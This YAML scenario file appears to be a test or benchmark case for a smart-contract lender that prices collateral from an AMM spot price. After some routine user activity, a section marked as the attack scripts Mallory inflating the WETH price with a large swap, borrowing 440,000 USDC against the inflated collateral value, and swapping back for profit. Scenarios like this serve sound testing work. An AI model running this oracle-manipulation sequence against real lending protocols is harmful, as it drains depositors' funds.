name: Mallory borrows against a price that she has pushed up
accounts:
  deployer: 100 ether
  alice: 100 ether
  bob: 100 ether
  mallory: 100 ether
contracts:
  weth: { source: ../common.sol:Token, args: [Wrapped Ether, WETH, 18, 100000e18] }
  usdc: { source: ../common.sol:Token, args: [USD Coin, USDC, 6, 100000000e6] }
  pool: { source: ../common.sol:Pool, args: [weth, usdc] }
  feed: { source: ../common.sol:PriceFeed, args: [2000e6] }
  target: { source: spot_lender.sol:SpotLender, args: [pool, feed] }
steps:
  - call: weth.approve(pool, 100e18)
    from: deployer
  - call: usdc.approve(pool, 200000e6)
    from: deployer
  - call: pool.addLiquidity(100e18, 200000e6)
    from: deployer
  - call: usdc.transfer(target, 500000e6)
    from: deployer
  - call: weth.transfer(alice, 25e18)
    from: deployer
  - call: usdc.transfer(bob, 5000e6)
    from: deployer
  - call: weth.approve(target, max)
    from: alice
  - call: target.addCollateral(20e18)
    from: alice
  - call: target.borrow(15000e6)
    from: alice
  - call: usdc.approve(pool, max)
    from: bob
  - call: pool.swap(usdc, 200e6, 0.0995e18)
    from: bob
  - wait: 10 days
  - call: usdc.approve(target, max)
    from: alice
  - call: target.repay(4000e6)
    from: alice
  - call: target.removeCollateral(2e18)
    from: alice
# attack
  - call: usdc.transfer(mallory, 600000e6)
    from: deployer
  - call: usdc.approve(pool, max)
    from: mallory
  - call: weth.approve(pool, max)
    from: mallory
  - call: weth.approve(target, max)
    from: mallory
  - call: pool.swap(usdc, 600000e6, 0)
    from: mallory
  - call: target.addCollateral(20e18)
    from: mallory
  - call: target.borrow(440000e6)
    from: mallory
  - call: pool.swap(weth, 54e18, 0)
    from: mallory
  - expect:
      variables:
        usdc._balances[mallory]: "> 950000e6"
